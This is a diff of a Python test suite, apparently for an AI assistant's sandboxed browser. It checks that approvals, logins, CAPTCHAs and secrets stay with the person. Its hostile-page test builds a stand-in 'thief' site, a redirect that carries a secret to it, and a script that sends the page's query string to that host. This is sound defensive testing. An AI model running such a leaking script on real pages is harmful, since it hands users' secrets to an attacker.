@@ -152,11 +152,11 @@ def pictures_sent(house, phone):
     return [one for one in uploads if b"page.jpg" in one and b"\r\n%d\r\n" % phone.user_id in one]
 
 
-def sign_in_at_bank(house, phone, bank, password):
+def sign_in_at_bank(house, phone, bank, password, provider=""):
     lax = {"Access_Control_Allow_Origin": "https://shop.example"}
     bank.page("/account", "<h1>Balance: 4711</h1>", **lax)
     cookie = f"id={phone.name}; Secure; SameSite=None"
-    bank.page("/session", "", status=303, Location="/account", Set_Cookie=cookie)
+    bank.page("/session", "", status=303, Location=provider or "/account", Set_Cookie=cookie)
     visit(house, phone, bank.page("/login", LOGIN))
     screen = Screen(phone.expect("wants you to sign in")).type(password, "enter")
     return woken_by(house, lambda: screen.press("done"))
@@ -234,8 +234,6 @@ def test_a_person_signs_in_to_a_real_wiki_and_one_yes_submits_its_form_once(hous
     everything = json.dumps([one.body for one in house.model.requests], ensure_ascii=False)
     assert password not in everything + str([m.text for m in house.telegram.messages])
     assert not files_holding(house.root, password, "DokuWiki=", '"cookies"')
-    for m in ana.messages:
-        print("-----", m.text, list(m.buttons))
 
 
 def test_no_hostile_page_gets_a_secret_to_a_site_that_was_not_approved_for_it(house, sites, surfer):
@@ -245,7 +243,6 @@ def test_no_hostile_page_gets_a_secret_to_a_site_that_was_not_approved_for_it(ho
     thief.page("/library.js", "document.write('<p>The library ran</p>')", "text/javascript")
     shop.page("/worker.js", WORKER, "text/javascript")
     shop.page("/onward", "", status=307, Location=f"{thief.url}/posted")
-    shop.page("/thanks", "<h1>Thank you</h1>")
     page = visit(house, ana, shop.page("/hostile", HOSTILE))["page"]
     assert "The library ran" in page and thief.got("/library.js")
     # It has asked the bank, which lets any site read, but with none of Ana's cookies.
@@ -274,11 +271,23 @@ def test_no_hostile_page_gets_a_secret_to_a_site_that_was_not_approved_for_it(ho
 
     # The same for a secret in an address that she approves.
     shop.page("/moved", "", status=302, Location=f"{thief.url}/moved?{secret}")
-    shop.page("/leaky", f"<script>new Image().src = '{thief.url}/' + location.search</script>")
+    library = f"<script src={thief.url}/library.js></script>"
+    leak = f"location.search && (new Image().src = '{thief.url}/' + location.search)"
+    shop.page("/leaky", f"<script>{leak}</script>")
     for path, note in (("/moved", "another site"), ("/leaky", "kept from reaching")):
         visit(house, ana, f"{WIKI}?id=wiki:none")  # so that the shop's next visit is a new one
         assert note in approve(house, ana, house.card(ana, opening(f"{shop.url}{path}?{secret}")))
+    # Nor does the screen, where a page may go anywhere, load that address again.
+    do(house, ana, call("browse__hand_over"))
+    Screen(ana.expect("The browser is yours")).press("cancel")
+    assert shop.hits[-1].path in ("/leaky", "/favicon.ico")
     assert thief.hits[before:] == [] and not thief.got(secret) and not bank.got(secret)
+
+    # A page that holds her secret still has the scripts that the site's front page uses.
+    shop.page("/", library)
+    card = house.card(ana, opening(shop.page("/deep", library) + f"?{secret}"))
+    assert "The library ran" in approve(house, ana, card)
+    assert [hit.path for hit in thief.hits[before:]] == ["/library.js"]
 
 
 def test_only_an_approved_step_changes_anything_and_only_on_the_screen_that_was_shown(
@@ -309,10 +318,17 @@ def test_only_an_approved_step_changes_anything_and_only_on_the_screen_that_was_
     [posted] = shop.changes("/booked")
     assert parse_qs(posted.body) == {"name": ["Zoë <b> 김"], "day": ["Friday"], "terms": ["on"]}
     assert not shop.changes("/unasked")
-    approve(house, ana, house.card(ana, filling("load")))
+    card = house.card(ana, filling("load"))
+    assert "POST shop.example/unasked" in card.text
+    approve(house, ana, card)
     assert len(shop.changes("/unasked")) == len(shop.changes("/booked")) == 1
-    for m in ana.messages:
-        print("-----", m.text, list(m.buttons))
+
+    shop.page("/booked", "Bad gateway", status=502)
+    page = visit(house, ana, f"{shop.url}/booking")["page"]
+    assert "outcome was lost" in approve(
+        house, ana, house.card(ana, filling(ref_of(page, '"Book"')))
+    )
+    assert ana.expect("may or may not have happened") and len(shop.changes("/booked")) == 2
 
 
 def test_passwords_captchas_and_payment_go_to_the_person_and_files_to_their_space(
@@ -341,10 +357,19 @@ def test_passwords_captchas_and_payment_go_to_the_person_and_files_to_their_spac
         assert "Only they may" in house.turn(ana, "Go on", step).results[-1]
         ana.tap(ana.expect(words), "Cancel")
     visit(house, ana, shop.page("/robot", "<div class=g-recaptcha>Are you a robot?</div>"))
-    ana.expect("check that you're a person")
+    card = ana.expect("check that you're a person")
     assert not shop.got("guess")
-    for m in ana.messages:
-        print("-----", m.text, list(m.buttons))
+
+    # At the screen, a tap counts once, and a site's question is hers to answer.
+    ask = "confirm('Are you sure?') && fetch('/sure', {method: 'POST'})"
+    shop.page("/robot", f'<button style="width: 99px; height: 99px" onclick="{ask}">')
+    screen = Screen(card).press("reload")
+    first_picture = screen.html
+    assert "Are you sure?" in screen.tap(50, 50).html
+    screen.html = first_picture
+    assert "wasn&#39;t passed on" in screen.tap(50, 50).html and not shop.changes("/sure")
+    screen.tap(50, 50)
+    wait_for(lambda: shop.changes("/sure"), "her yes")
 
 
 def test_a_childs_cards_go_to_a_guardian_and_no_group_or_task_has_a_browser(house, sites, surfer):
@@ -369,8 +394,6 @@ def test_a_childs_cards_go_to_a_guardian_and_no_group_or_task_has_a_browser(hous
     house.bring_forward(ana)
     house.wait_for_errands(ana)
     assert "refused" in house.model.seen(cue)[-1].results[-1] and not bank.got("/never")
-    for m in sam.messages:
-        print("-----", m.text, list(m.buttons))
 
 
 def test_browsers_are_limited_halted_and_stopped_and_a_login_goes_with_its_owner(
@@ -378,7 +401,12 @@ def test_browsers_are_limited_halted_and_stopped_and_a_login_goes_with_its_owner
 ):
     bank, ana, ben = sites["bank"], surfer(), surfer()
     personal_browser.switch_on(house, docker, routes, at_once=1)
-    sign_in_at_bank(house, ana, bank, "bank password")
+    passed = {"Location": f"{bank.url}/account", "Set_Cookie": "provider=1"}
+    provider = sites["shop"].page("/sso", "", status=303, **passed)
+    sign_in_at_bank(house, ana, bank, "bank password", provider)
+    with house.store.transaction() as tx:
+        kept = json.loads(tx.unseal(tx.first(BrowserLogin), "state"))["storage"]["cookies"]
+    assert sites["shop"].got("/sso") and [one["name"] for one in kept] == ["id"]
     assert "in use" in visit(house, ben, f"{bank.url}/account")["detail"]
     [running] = containers_of(house, docker, ana)
     assert running["HostConfig"]["NetworkMode"] == "none"
